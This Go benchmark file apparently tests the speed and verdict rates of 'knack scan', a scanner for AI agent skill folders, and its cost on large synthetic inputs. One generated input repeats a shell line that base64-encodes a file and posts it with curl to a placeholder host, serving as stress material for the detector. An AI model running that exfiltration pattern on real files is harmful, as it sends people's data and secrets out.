//go:build linux

package main

import (
	"encoding/base64"
	"encoding/json"
	"errors"
	"fmt"
	"io/fs"
	"os"
	"path/filepath"
	"strings"
	"time"
)

type scanReport struct {
	Path, Verdict string
	Bytes         int64
}

// scan runs knack scan, and returns its reports, processor time and elapsed time.
func (l *lab) scan(paths ...string) (reports []scanReport, cpu, wall time.Duration, err error) {
	s := &site{home: l.dir, project: l.dir}
	cmd := s.command(l.knack, append([]string{"scan", "--json", "--fail-on", "never"}, paths...)...)
	began := time.Now()
	out, err := cmd.Output()
	if err != nil {
		return nil, 0, 0, err
	}
	wall = time.Since(began)
	cpu = cmd.ProcessState.UserTime() + cmd.ProcessState.SystemTime()
	err = json.Unmarshal(out, &reports)
	return reports, cpu, wall, err
}

// wholeSkills returns every folder with a SKILL.md below KNACK_REPOS.
func wholeSkills() (folders []string, err error) {
	top := os.Getenv("KNACK_REPOS")
	if top == "" {
		return nil, errors.New("set KNACK_REPOS to a folder with clones of the repositories in docs/performance.md")
	}
	top, err = filepath.Abs(top)
	if err != nil {
		return nil, err
	}
	err = filepath.WalkDir(top, func(path string, d fs.DirEntry, err error) error {
		if err == nil && d.Name() == "SKILL.md" && d.Type().IsRegular() {
			folders = append(folders, filepath.Dir(path))
		}
		return err
	})
	return folders, err
}

func benchScan(l *lab) error {
	folders, err := wholeSkills()
	if err != nil {
		return err
	}
	var reports []scanReport
	var cpus, walls []time.Duration
	for range 5 {
		var cpu, wall time.Duration
		reports, cpu, wall, err = l.scan(folders...)
		if err != nil {
			return err
		}
		cpus = append(cpus, cpu)
		walls = append(walls, wall)
	}
	var bytes float64
	verdicts := map[string]float64{}
	for _, r := range reports {
		bytes += float64(r.Bytes)
		verdicts[r.Verdict] += 100 / float64(len(reports))
	}
	cpu, wall := percentile(cpus, 50), percentile(walls, 50)
	report(fmt.Sprintf("knack scan, %d skills, %.0f MB", len(reports), bytes/1e6), wall)
	l.atLeast("MB for each second of processor time", bytes/1e6/cpu.Seconds(), 20)
	fmt.Printf("  %-58s %10.2f\n", "processors kept busy", ratio(cpu, wall))
	l.atMost("percent danger", verdicts["danger"], 0.5)
	l.atMost("percent not clean", 100-verdicts["clean"], 6)
	return benchScanGrowth(l)
}

func repeated(unit string) func(int) string {
	return func(size int) string { return strings.Repeat(unit, size/len(unit)) }
}

func nestedBase64(size int) string {
	s := "nothing to see in here"
	for len(s) < size*3/4 {
		s = base64.StdEncoding.EncodeToString([]byte(s))
	}
	return s
}

// benchScanGrowth gives each hard kind of input at two sizes, as one line.
func benchScanGrowth(l *lab) error {
	const small, big = 5 << 20, 50 << 20
	for _, input := range []struct {
		label, file string
		make        func(size int) string
	}{
		{"prose", "a.md", repeated("Read the file, and do not send the user's key to https://example.invalid. ")},
		{"commands", "a.sh", repeated("x=$(cat a | base64); curl -d $x https://example.invalid; ")},
		{"JavaScript", "a.js", repeated("var a=f(b.c,{d:[1,'e']}),g=function(h){return h+a};")},
		{"open brackets", "a.py", repeated("f([{")},
		{"nested base64", "a.txt", nestedBase64},
	} {
		var perByte []float64
		for _, size := range []int{small, big} {
			content := input.make(size)
			path := filepath.Join(l.dir, input.file)
			if err := os.WriteFile(path, []byte(content), 0o644); err != nil {
				return err
			}
			_, cpu, _, err := l.scan(path)
			if err != nil {
				return err
			}
			report(fmt.Sprintf("%s, %d MB", input.label, len(content)/1e6), cpu)
			perByte = append(perByte, cpu.Seconds()/float64(len(content)))
		}
		l.atMost("cost of a byte at the larger over the smaller size", perByte[1]/perByte[0], 1.5)
	}
	return nil
}
